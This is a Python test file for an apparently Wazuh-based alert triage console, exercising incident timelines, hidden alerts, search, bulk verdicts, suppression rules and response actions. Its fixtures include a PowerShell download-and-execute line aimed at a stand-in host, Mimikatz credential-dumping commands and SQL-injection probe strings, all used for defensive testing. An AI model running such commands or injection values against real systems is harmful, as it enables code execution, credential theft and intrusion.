import re
import time

import pytest

from foundation.history import DAY
from tests.slack_stand_in import text_of
from tests.support import T0, WEB, pc, serious, trifle
from tests.triage.console.consoles import (
    MIMIKATZ,
    PATIENT,
    Client,
    audited,
    lead_of,
    named_desk,
    noise,
    started,
    words,
)
from tests.triage.reports.sites import QUIET, chatter
from tests.triage.responses.responding import OUTSIDER, PACS, Responding
from tests.wazuh_api_stand_in import PASSWORD, WazuhApi
from triage.audit.hidden_alerts import verify_hidden
from triage.scenarios import alerts
from triage.scenarios.alerts import raised


@pytest.fixture
def quiet(tmp_path, slack):
    return named_desk(tmp_path / "site", slack, **QUIET)


def groups_in(page):
    return re.findall(r'name="group" value="([^"]*)"', page)


def test_an_incident_has_hidden_alerts_the_accounts_other_hosts_and_the_same_command_elsewhere(quiet):
    quiet.feed(
        [
            raised(started(MIMIKATZ, user="bob"), pc(3), T0 - 3 * DAY),
            chatter("stale", agent=pc(1), time=T0 - 2 * DAY),
            *(chatter("backup", agent=pc(1), time=T0 - 60 + n) for n in range(3)),
            chatter("unrelated", agent=pc(2), time=T0 - 30),
            raised(alerts.windows_logon("anna"), pc(2), T0 - 20),
        ]
    )
    number = quiet.one(started(MIMIKATZ), pc(1)).incident
    analyst = Client(quiet)
    timeline = analyst.read(f"/incidents/{number}", "timeline")
    assert re.search("The backup job ran .3 Hidden .* Windows logon success anna on pc-2 .*sekurlsa", timeline)
    assert "stale" not in timeline and "unrelated" not in timeline
    assert f"The same command {MIMIKATZ} pc-3 (" in analyst.read(f"/incidents/{number}", "elsewhere")
    quiet.store.write("DELETE FROM raws WHERE last_seq < 8")
    assert "On no other host, as far back as Sun 1 Mar 23:59" in analyst.read(f"/incidents/{number}", "elsewhere")


def test_once_the_whole_alerts_are_gone_every_page_works_and_none_has_their_text(site):
    site.one(started(f"{MIMIKATZ} {PATIENT}"), pc(1))
    site.one(*noise(2))
    lead = lead_of(site)
    paths = ["/", "/incidents/1", "/search", "/review", "/tuning/hidden", "/tuning/report"]
    held = [*paths, "/alerts/1", "/host?key=101/pc-1", "/account?name=anna"]
    assert PATIENT in "".join(map(lead.get, held))
    site.store.write("DELETE FROM raws")
    assert PATIENT not in "".join(map(lead.get, held))
    site.store.write("DELETE FROM alerts")
    assert "no longer stored" in "".join(map(lead.get, paths))


def test_a_verdict_covers_what_the_page_showed_and_a_form_sent_twice_counts_once(site):
    site.one(started("whoami"), pc(1))
    analyst = Client(site)
    shown = analyst.fields("/incidents/1")
    assert site.one(started(MIMIKATZ), pc(1), T0 + 60).incident == 1
    assert "so it is still open" in analyst.post("/incidents/1", **shown, kind="false_alarm")
    for _ in range(2):
        analyst.post("/incidents/1", **shown, kind="note", note="Rang the\nward")
    assert analyst.read("/incidents/1", "verdicts").count("Rang the ward") == 1
    assert "The note is empty" in analyst.post("/incidents/1", status=400, kind="resolve")
    analyst.post("/incidents/1", kind="take")
    assert "Taken analyst" in analyst.read("/?mine")
    assert "No incident is waiting for you" in lead_of(site).read("/?mine")


def test_a_hidden_alert_shows_its_excuse_and_can_be_called_a_missed_threat(quiet):
    quiet.feed([chatter()])
    analyst = Client(quiet)
    assert "not yet routine at this site Excused by the site rule quiet" in analyst.read("/alerts/1", "decision")
    analyst.post("/alerts/1", kind="threat")
    quiet.feed([chatter(time=T0 + 1)])
    assert "Incident 1" in analyst.read("/alerts/1")


def test_a_host_and_an_account_show_what_is_usual_what_is_new_and_the_logons(site):
    site.feed([raised(alerts.ssh_logon("anna", "10.0.0.9"), WEB, T0 + day * DAY) for day in range(4)])
    site.one(alerts.ssh_logon("anna", "10.0.0.66"), pc(2), T0 + 4 * DAY)
    site.one(alerts.sudo("anna", "/bin/cat /srv/rota"), WEB, T0 + 4 * DAY)
    analyst = Client(site)
    assert re.search("authentication success from 10.0.0.9 anna 4 days 4", analyst.read("/host?key=001/web-1", "usual"))
    new = analyst.read("/host?key=001/web-1", "new")
    assert "/srv/rota" in new and "authentication" not in new
    assert re.search(
        "pc-2 from 10.0.0.66 1 time.*web-1 from 10.0.0.9 4 times", analyst.read("/account?name=ANNA", "logons")
    )


def test_search_takes_what_people_type_and_names_what_it_cannot_read(tmp_path, slack):
    site = named_desk(tmp_path, slack, timezone="Europe/Vienna")
    site.feed([raised(started(f"ping evil.example.net {n}", level=3), pc(n % 2), T0 + 60 * n) for n in range(60)])
    analyst = Client(site)

    def found(**query):
        return len(re.findall('class="title" href="/alerts/', analyst.get("/search", **query)))

    assert found(q="EVIL[.]example[.]net", host="pc-1", account="Anna", rule="92999") == 30
    assert found(q='"net 7"') == 1
    assert found(**{"from": "2026-03-02T01:10", "to": "2026-03-02 01:12"}) == 3
    older = re.search(r'href="([^"]*)"[^>]*>Older alerts', analyst.get("/search", q="ping"))[1].replace("&amp;", "&")
    assert analyst.get(f"/search{older}").count('class="title"') == 10
    assert "From is not a time" in analyst.get("/search?from=soon", 400)
    assert analyst.http.get("/search?q=%231").location == "/incidents/1"
    for path, status in (("/incidents/99999999999999999999", 404), ("/host", 400), ("/?skip=-1", 400)):
        analyst.get(path, status)
    assert found(q="\0%_'") == found(host="' OR 1 --") == 0


def test_a_bulk_answer_leaves_out_strong_findings_and_what_is_new_since_the_page_was_drawn(site):
    strong = site.one(started(MIMIKATZ), pc(9)).incident
    plain, growing = (site.one(*noise(n)).incident for n in (1, 2))
    analyst = Client(site)
    shown = analyst.fields("/review")
    assert sorted(groups_in(analyst.get("/review"))) == [str(plain), str(growing)]
    assert site.one(*noise(3, host=2), T0 + 60).incident == growing

    form = shown | {"group": [f"{strong} {plain}", str(growing)]}
    assert "Only False alarm and Expected" in analyst.post("/review", status=400, **form, kind="threat")
    said = analyst.post("/review", **form, kind="false_alarm")
    assert "1 incident answered with False alarm. 2 left out" in said
    assert [action.incident for action in site.store.actions.after()] == [plain]


def test_undoing_a_bulk_answer_keeps_a_verdict_given_since(site):
    site.feed([raised(*noise(n), T0) for n in (1, 2, 3)])
    analyst = Client(site)
    analyst.post("/review", group="1 2 3", kind="false_alarm", form_id="a" * 16)
    analyst.post("/incidents/2", kind="threat")
    assert "withdrawn from 0 incidents" in lead_of(site).post("/review/undo", "/review", form_id="a" * 16)
    assert "withdrawn from 2 incidents" in analyst.post("/review/undo", "/review", form_id="a" * 16)
    assert sorted(groups_in(page := analyst.get("/review"))) == ["1", "3"]
    assert "Undo" not in words(page).partition("Times are")[0]


def test_an_answer_for_all_hosts_needs_a_lead_and_expires(site):
    now = time.time()
    site.one(*noise(1), now)
    Client(site).post("/review", status=403, group="1", kind="false_alarm", for_all_days="7")
    lead_of(site).post("/review", status=400, group="1", kind="false_alarm", for_all_days="9999")
    assert "for all hosts, for 7 days" in lead_of(site).post("/review", group="1", kind="false_alarm", for_all_days="7")
    assert site.one(*noise(1, host=2), now + DAY).reason == "cleared"
    site.clock.now = now + 8 * DAY
    assert site.one(*noise(1, host=3), now + 8 * DAY).reason != "cleared"


def test_incidents_are_alike_only_if_their_commands_are(site):
    commands = ["powershell get-date", "powershell get-date", "powershell iex (iwr https://a.example.net/a.ps1)"]
    for n, command in enumerate(commands):
        site.one(started(command, "powershell.exe"), pc(n), T0 + n * 40 * DAY)
    assert sorted(groups_in(Client(site).get("/review"))) == ["2 1", "3"]


def test_tuning_counts_each_excuse_by_day_and_exports_it_signed(quiet, tmp_path):
    quiet.feed([chatter(agent=pc(n % 2), time=T0 + n // 3 * DAY + n) for n in range(5)])
    quiet.one(alerts.vulnerability("CVE-2026-1"), WEB, T0 + DAY)
    lead = lead_of(quiet)
    assert re.search("rule quiet suppresses it .* 2026-03-02: 3 2026-03-03: 2 5 83.3%", lead.read("/tuning", "excuses"))
    groups = lead.read("/tuning/hidden?reason=suppress_rule:quiet", "hidden")
    assert "The backup job ran Excused by the site rule quiet pc-0 and 1 more" in groups and "CVE" not in groups
    assert "6 alerts in" in lead.read("/tuning/report")

    form = lead.fields("/tuning") | {"from": "2026-03-02", "to": "2026-03-02", "host": "pc-0"}
    (export := tmp_path / "export").write_bytes(lead.http.post("/tuning/export", data=form).data)
    assert verify_hidden(export).entries == 2
    assert audited(quiet, "hidden alerts exported")[0].who.startswith("lead")


def test_a_lead_rejects_a_routine(site):
    days = [raised(trifle(1), WEB, T0 + day * DAY) for day in range(9)]
    assert site.feed(days[:7])[-1].reason == "routine"
    lead = lead_of(site)
    assert "Rejected" in lead.post("/tuning/routine/1", "/tuning/routine", kind="reject")
    assert site.feed(days[7:8])[0].forwarded
    assert len(audited(site, "routine rejected")) == 1


def test_a_rule_is_drafted_tested_proposed_approved_and_revoked(site, slack, monkeypatch):
    from triage.drill import play

    monkeypatch.setattr(play, "attacks", lambda real=play.attacks: [each for each in real() if each.guards][:3])
    job = alerts.sudo("deploy", "/bin/ls")
    site.one(job)
    analyst = Client(site)
    lead = Client(site, "ULEAD", analyst.app)
    assert "It would hide 1 of 1 past alert" in (draft := analyst.read("/incidents/1/rule"))
    assert "In the drill it hides none" in draft
    assert "It excuses these findings" in analyst.read("/incidents/1/rule", scope="rule_id: 5402")
    assert "no longer covers" in analyst.read("/incidents/1/rule", scope="rule_id: 1")
    assert "needs a reason" in analyst.post("/incidents/1/rule", kind="propose")

    assert "Nothing is hidden until" in analyst.post("/incidents/1/rule", kind="propose", reason="Deployments")
    site.deliver()
    assert any("In the drill it hides none" in text_of(post) for post in slack.posts)
    assert "approved the rule slack-1" in lead.post("/tuning/rules/1", kind="approve")
    assert site.one(job, time=T0 + 60).reason == "suppress_rule:slack-1"
    lead.post("/tuning/rules/1", kind="revoke")
    assert site.one(job, time=T0 + 120).forwarded


def test_a_response_is_sent_once_and_only_after_its_confirmation(tmp_path, slack, monkeypatch):
    monkeypatch.setenv("WAZUH_API_PASSWORD", PASSWORD)
    with WazuhApi() as api:
        api.add(WEB)
        api.add(PACS, groups=["imaging"])
        site = Responding(tmp_path, slack, api)
        ordinary, core = site.opened(), site.opened(serious(2) | {"data": {"srcip": "203.0.113.10"}}, PACS)
        analyst = Client(site)
        offers = {
            number: re.search(r'href="([^"]*/respond[^"]*)"', analyst.get(f"/incidents/{number}"))[1]
            for number in (ordinary, core)
        }
        assert OUTSIDER in analyst.read(offers[ordinary])
        assert "Only a security lead" in analyst.read(offers[core])
        analyst.post(offers[core], status=400)
        assert not api.passed_on
        form = analyst.fields(offers[ordinary])
        for _ in range(2):
            analyst.http.post(offers[ordinary], data=form)
        assert [agent for agent, _ in api.passed_on] == ["001"]
        assert "sent" in analyst.read(f"/incidents/{ordinary}", "responses")
        assert "imaging" in analyst.read("/host?key=007/pacs-1", "agent")


def test_an_alert_is_headed_by_its_deed_and_its_description_has_paths_as_they_are_typed(site):
    body = started(MIMIKATZ, "mimikatz.exe")
    body["rule"]["description"] = "Started from C:\\\\Temp\\\\a.exe"
    page = Client(site).read(f"/alerts/{site.one(body, pc(1)).seq}")
    assert re.search(r"Notified Ran Mimikatz.* level \d+: Started from C:\\Temp\\a.exe", page)


def test_an_empty_queue_points_to_what_is_left_to_review(site):
    assert "Review what" not in Client(site).read("/")
    site.one(trifle(1))
    assert "No incident is waiting. Review what a warm-up found" in Client(site).read("/")


def test_review_shows_a_command_once_that_two_rules_reported(site):
    for rule in (100900, 100901):
        body = started("whoami /priv", level=12)
        body["rule"] |= {"id": str(rule), "description": f"Rule {rule} fired"}
        site.one(body, pc(1))
    assert len(site.store.incidents.get(1).steps) == 2
    assert Client(site).read("/review").count("whoami /priv") == 1
